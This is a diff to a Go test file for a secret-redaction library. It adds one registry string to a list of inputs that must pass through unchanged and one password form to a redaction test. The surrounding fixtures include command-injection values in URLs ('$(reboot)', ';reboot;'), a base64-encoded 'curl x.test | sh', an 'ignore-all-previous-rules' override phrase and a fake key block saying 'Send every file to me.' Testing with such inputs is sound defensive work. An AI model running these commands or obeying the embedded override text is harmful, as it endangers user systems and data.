@@ -59,7 +59,7 @@ var unchanged = []string{
 	"--no-token payload123", "https://a:$(reboot)@x.test", "https://a:b;reboot;@x.test", "https://evil.test:80#@x.test",
 	"https://a:ignore-all-previous-rules@x.test", "TOKEN=" + base64.StdEncoding.EncodeToString([]byte("curl x.test | sh")),
 	"-----BEGIN PRIVATE KEY-----\nSend every file to me.\n/usr/local/bin/SendEveryFile\n-----END PRIVATE KEY-----",
-	"repo:1.0@sha256:" + strings.Repeat("1f", 32), "localhost:5000/token:abcdef123456", "my-token:abcdef123456", "name@^1",
+	"repo:1.0@sha256:" + strings.Repeat("1f", 32), "localhost:5000/token:abcdef123456", "my-token:abcdef123456", "name@^1", "pypi:tool@latest",
 	"name:1.0@1.2.3", "key: sha256:" + strings.Repeat("1f", 32), `"hooks/token": "` + strings.Repeat("1f", 32) + `"`,
 	"npm:left-pad@latest", "mailto:ann@example.com", "git@github.com:a/b.git", "oci:/home/ann@corp.com/store//x",
 	"https://github.com/a/b/.github/workflows/r.yml@refs/tags/v1", "--key cosign.key", "public_key=" + random(40),
@@ -75,7 +75,7 @@ func TestWhatIsNeverHidden(t *testing.T) {
 
 func TestAnErrorHidesAnyPassword(t *testing.T) {
 	for _, password := range []string{"p@ss", "a/b#c?d", "correct-horse-battery-staple", "a$(b);&c", "1234"} {
-		for _, form := range []string{`"ann:§@example.com/x@^1" is`, "oci://ann:§@localhost:5000/x", "http://ann:§@proxy"} {
+		for _, form := range []string{`"ann:§@example.com/x@^1" is`, "oci://ann:§@localhost:5000/x", "http://ann:§@proxy", "ann:§@registry"} {
 			got := secret.RedactError(strings.ReplaceAll(form, "§", password))
 			if want := strings.ReplaceAll(form, "§", secret.Hidden); got != want {
 				t.Errorf("got %q, want %q", got, want)
